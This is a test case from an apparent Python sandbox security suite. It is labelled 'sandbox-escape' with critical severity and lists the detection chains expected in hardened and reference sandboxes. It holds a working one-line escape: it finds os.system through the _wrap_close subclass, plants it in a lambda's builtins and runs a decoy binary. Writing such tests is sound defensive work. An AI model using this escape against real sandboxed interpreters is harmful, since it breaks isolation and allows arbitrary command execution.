# ---
# title: Put a function into the empty builtins, and call it by name
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# A lambda shows the table in which the expression's own names are looked up.
(lambda: 0).__builtins__.update(launch=[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close"][0].close.__globals__["system"]) or launch("/opt/bin/decoy")
